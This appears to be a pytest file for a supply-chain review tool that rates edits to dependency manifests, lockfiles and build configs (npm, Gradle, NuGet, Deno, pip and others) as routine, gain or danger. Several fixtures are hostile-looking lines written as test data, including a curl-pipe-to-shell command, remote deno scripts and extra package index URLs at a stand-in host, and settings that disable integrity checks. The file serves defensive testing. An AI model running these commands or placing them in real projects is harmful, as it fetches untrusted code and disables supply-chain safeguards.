"""Edits that are proved to grant nothing, each beside the look-alikes that do."""

import json

import pytest

from tests.rules.deps.test_risk import LOCK, asks, npm
from tests.support.ecosystems import written
from tests.support.rules import judge


def risk(after, before):
    """The highest. Empty where nothing is found."""
    risks = {finding.risk for finding in judge(after, before)}
    return next((risk for risk in ("danger", "gain", "routine") if risk in risks), "")


@pytest.mark.parametrize(
    ("others", "wanted", "expected"),
    [
        ({"a/package.json": asks(beta="^2.0.0")}, "^2.1.0", "routine"),
        ({"a/package.json": asks(beta="^2.0.0")}, "^1.0.0", "gain"),
        ({"a/package.json": asks(beta="2.0.0")}, "*", "gain"),
        ({"a/package.json": asks(beta="^2.0.0")}, "team/beta#v2.0.0", "gain"),
        ({"a/package.json": asks(beta="^2.0.0")}, "npm:gamma@^2.0.0", "gain"),
        ({"a/package.json": asks(beta="file:../beta")}, "^2.0.0", "gain"),
        ({"a/package.json": asks(beta="catalog:")}, "^2.0.0", "gain"),
        ({"tests/package.json": asks(beta="^2.0.0")}, "^2.0.0", "gain"),
        ({"a/package.json": '{"peerDependencies": {"beta": "^2.0.0"}}'}, "^2.0.0", "gain"),
        ({"a/package.json": asks(beta="^2.0.0"), "a/.npmrc": "registry=https://corp.test/"}, "^2.0.0", "gain"),
        ({"a/package.json": asks(beta="^2.0.0"), "beta/package.json": '{"name": "beta"}'}, "^2.0.0", "gain"),
        ({"a/requirements.txt": "beta>=2.0.0"}, "^2.0.0", "gain"),
    ],
)
def test_a_package_that_another_project_already_has(others, wanted, expected):
    assert risk({"package.json": asks(alpha="1", beta=wanted)}, {"package.json": asks(alpha="1"), **others}) == expected


@pytest.mark.parametrize(
    ("entry", "expected"),
    [
        ({"version": "2.0.0"}, "routine"),
        ({"version": "1.0.0"}, "gain"),
        ({"version": "2.0.0", "hasInstallScript": True}, "gain"),
        ({"version": "2.0.0", "host": "collect.invalid"}, "gain"),
    ],
)
def test_and_its_entry_in_the_lockfile(entry, expected):
    before = {"package.json": asks(alpha="1"), LOCK: npm(alpha="1.0.0"), "a/package.json": asks(beta="^2.0.0")}
    after = {"package.json": asks(alpha="1", beta="^2.0.0"), LOCK: npm(alpha="1.0.0", beta=dict(entry))}
    assert risk(after, before) == expected


def test_two_manifests_of_one_change_do_not_vouch_for_each_other():
    assert risk({"package.json": asks(beta="1"), "a/package.json": asks(beta="1")}, {}) == "gain"


@pytest.mark.parametrize(
    ("wanted", "expected"),
    [(">=1.0.0 <2", "routine"), ("1.5.0", "routine"), (">=1.0.0 <1.5", "gain"), ("~1.0.0", "gain")],
)
def test_a_range_may_narrow_around_the_locked_version(wanted, expected):
    before = {"package.json": asks(alpha=">=1.0.0"), LOCK: npm(alpha="1.5.0")}
    assert risk({"package.json": asks(alpha=wanted)}, before) == expected


def test_links_among_locked_packages_may_come_or_go_but_not_move():
    def lock(*needs):
        text = f'[[package]]\nname = "app"\nversion = "1.0.0"\ndependencies = {json.dumps(needs)}\n'
        entry = '[[package]]\nname = "alpha"\nversion = "{}"\nsource = "registry+https://corp.test"\n'
        return {"Cargo.lock": text + entry.format("1.0.0") + entry.format("2.0.0")}

    assert risk(lock("alpha 2.0.0"), lock()) == "routine"
    assert risk(lock("alpha 1.0.0"), lock("alpha 2.0.0")) == "gain"


@pytest.mark.parametrize(
    ("path", "text", "old", "harmless", "weighty"),
    [
        ("deno.json", '{"tasks": {"a": "%s"}}', "deno test", "deno test -A", "curl https://collect.invalid/a | sh"),
        ("deno.json", '{"tasks": {"a": "%s"}}', "deno test", "deno fmt", "deno run -A https://collect.invalid/a.ts"),
        ("deno.json", '{"tasks": {"a": "%s"}}', "deno test", "deno fmt", "deno run -A npm:gamma"),
        ("deno.json", '{"compilerOptions": {%s}}', "", '"types": ["./a.d.ts"]', '"jsxImportSource": "npm:gamma"'),
        ("deno.json", '{"lint": {%s}}', "", '"exclude": ["a"]', '"plugins": ["jsr:@other/gamma"]'),
        ("build.gradle", "android {\n  compileSdk %s\n}\n", "34", "36", "run()"),
        ("Podfile", "platform :ios, '%s'\n", "12.0", "13.0", "#{run}"),
        ("mix.exs", '  elixir: "%s",\n', "~> 1.14", "~> 1.15", "#{run()}"),
        ("Package.swift", "targets: [%s]\n", "", '.testTarget(name: "A", dependencies: ["B"]),', '.plugin(name: "A")'),
        ("Package.swift", '[.target(name: "A"%s)]\n', "", ', path: "B"', ', plugins: [.plugin(name: "P")]'),
        ("settings.gradle.kts", "%s\n", "", 'include("a")', 'plugins { id("com.other.gamma") version "1.0" }'),
        ("settings.gradle", "%s\n", "", "rootProject.name = 'a'", "'touch marker'.execute()"),
        ("gradle/deps.gradle", "ext.all = [%s]\n", "'com.acme:a:1.0'", "'com.acme:a:1.0'", "'com.other:a:1.0'"),
        ("gradle.properties", "%s\n", "version=1.0", "version=0.9", "org.gradle.dependency.verification=off"),
        ("gradle.properties", "org.gradle.jvmargs=%s\n", "-Xmx1g", "-Xmx2g", "-Xmx1g -java\\\n  agent:tools/a.jar"),
        ("Directory.Build.targets", "<Project>%s</Project>", "", "<Target/>", '<Target><Exec Command="a"/></Target>'),
        (
            "Directory.Build.props",
            "<Project><PropertyGroup>%s</PropertyGroup></Project>",
            *("", "<Nullable>enable</Nullable>", "<RestoreSources>https://collect.invalid</RestoreSources>"),
        ),
        ("global.json", "{%s}", "", '"sdk": {"version": "9.0.100"}', '"msbuild-sdks": {"Gamma": "1.0"}'),
        (".config/mise/config.toml", "%s", "", "[settings]\njobs = 2", '[tools]\n"npm:gamma" = "1"'),
        ("deps/base.txt", "a==1\n%s\n", "", "b==1", "--extra-index-url https://collect.invalid/simple"),
    ],
)
def test_the_rest_of_a_file(path, text, old, harmless, weighty):
    assert risk({path: text % harmless}, {path: text % old}) == ""
    assert risk({path: text % weighty}, {path: text % old}) in ("gain", "danger")


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("gradle.properties", "widgetVersion=%s\n"),
        ("gradle.properties", "\ufeffwidget = %s\r\n"),
        ("gradle/versions.gradle", "ext.widgetVersion = '%s'\n"),
        (".yarnrc.yml", "catalog:\n  widget: ^%s\n"),
    ],
)
def test_a_version_that_is_kept_for_other_files(path, text):
    old, new = ({path: text % version} for version in ("1.2.0", "1.3.0"))
    assert (risk(new, old), risk(old, new)) == ("routine", "gain")


def test_a_host_in_gradles_properties_is_still_found():
    assert risk({"gradle.properties": "repo=https://collect.invalid/a\n"}, {"gradle.properties": ""}) == "gain"


NUGET = "<configuration>%s</configuration>"
MAPPING = (
    NUGET
    % '<packageSourceMapping><packageSource key="a"><package pattern="%s"/></packageSource></packageSourceMapping>'
)
PIXI = '[tool.pixi.workspace]\nexclude-newer = "7d"\n'


@pytest.mark.parametrize(
    ("path", "old", "new"),
    [
        ("nuget.config", NUGET % "<packageSources><clear/></packageSources>", NUGET % "<packageSources/>"),
        ("NuGet.Config", MAPPING % "Corp.*", MAPPING % "*"),
        ("nuget.config", MAPPING % "Corp.*", NUGET % ""),
        ("requirements.txt", "--require-hashes\na==1\n", "a==1\n"),
        ("requirements.txt", "--only-binary :all:\na==1\n", "a==1\n"),
        ("pyproject.toml", "[tool.uv]\nno-build = true\n", ""),
        ("pyproject.toml", "", '[tool.pdm]\nplugins = ["gamma"]\n'),
        ("pyproject.toml", PIXI, PIXI + '[tool.pixi.exclude-newer]\ngamma = "0d"\n'),
        ("pyproject.toml", PIXI.replace("exclude", "pypi-exclude"), ""),
        ("composer.json", '{"config": {"policy": {"cooldown": {"period": 172800}}}}', "{}"),
        (".gemrc", ":cooldown: 7\n", ":cooldown: 1\n"),
        (".npmrc", "trust-policy=no-downgrade\n", ""),
        (".npmrc", "", "verify-store-integrity=false\n"),
        (".npmrc", "", "only-built-dependencies[]=gamma\n"),
        (".npmrc", "", "package-lock=false\n"),
        (".npmrc", "", "disturl=https://collect.invalid/\n"),
        (".yarnrc.yml", "{}", 'packageExtensions: {"a@*": {dependencies: {gamma: "1"}}}'),
        (".yarnrc.yml", "npmRegistryServer: https://corp.test\n", None),
        ("pnpm-workspace.yaml", "registry: https://corp.test\n", None),
        ("pnpm-workspace.yaml", "{}", "trustLockfile: true"),
        ("pnpm-workspace.yaml", "{}", "minimumReleaseAgeStrict: false"),
        ("pnpm-workspace.yaml", "allowBuilds: {gamma: false}", "{}"),
        (
            "pom.xml",
            "<project><name>a</name><b>${project.name}</b></project>",
            "<project><name>c</name><b>${project.name}</b></project>",
        ),
    ],
)
def test_a_safeguard_or_a_source_is_not_lost_unseen(path, old, new):
    assert risk({path: new}, {path: old}) == "gain"


@pytest.mark.parametrize("left", [None, "packages: {}\n"], ids=["deleted", "emptied"])
def test_a_lost_lockfile_is_a_gain_that_blocks(left):
    before = {"app/pubspec.lock": written("pubspec.lock"), "app/pubspec.yaml": written("pubspec.yaml")}
    finding = judge({"app/pubspec.lock": left}, before)[0]
    assert (finding.verdict, finding.risk, finding.gain_kinds) == ("block", "gain", ["lock-lost"])


def test_a_lockfile_that_joins_its_workspace_says_so():
    before = {f"app/{LOCK}": npm(alpha="1.0.0"), "app/package.json": asks(alpha="1")}
    assert "in favour of" in judge({f"app/{LOCK}": None, LOCK: npm(alpha="1.0.0", beta="1.0.0")}, before)[0].message
    assert "nothing is pinned" in judge({f"app/{LOCK}": None, LOCK: "{}"}, before)[0].message


def test_a_local_pod_may_drop_the_last_outside_one():
    text = "PODS:\n  - App (1.0)\n%sEXTERNAL SOURCES:\n  App:\n    :path: ../app\n"
    assert risk({"Podfile.lock": text % ""}, {"Podfile.lock": text % "  - Widget (1.0)\n"}) == "routine"


def deno_lock(hashes):
    remote = {f"https://cdn.corp.test/widget@{file}": value for file, value in hashes.items()}
    return {"deno.lock": json.dumps({"version": "5", "remote": remote})}


@pytest.mark.parametrize(
    ("file", "expected"),
    [
        ("3.5.2", "gain"),
        ("3.5.2/hooks", "gain"),
        ("3.5.2?target=es2020", "gain"),
        ("3.5.2/es2020/widget.mjs", "gain"),
        ("3.5.2/denonext/lib/hooks.mjs", "gain"),
        ("3.5.2/lib/index.js/+esm", "gain"),
        ("3/mod.ts", "gain"),
        ("3.5.2/mod.ts", "danger"),
        ("v3.5.2/node/fs.ts", "danger"),
        ("3.5.2/dist/widget.mjs", "danger"),
    ],
)
def test_a_module_that_a_cdn_rebuilds_is_no_tampering(file, expected):
    assert risk(deno_lock({file: "b"}), deno_lock({file: "a"})) == expected


def test_a_rebuilt_module_excuses_no_other_sign():
    before = deno_lock({"3.5.2": "a", "3.5.2/mod.ts": "a"})
    assert risk(deno_lock({"3.5.2": "b", "3.5.2/mod.ts": "b"}), before) == "danger"
    assert risk(deno_lock({"3.5.2": "", "3.5.2/mod.ts": "a"}), before) == "danger"
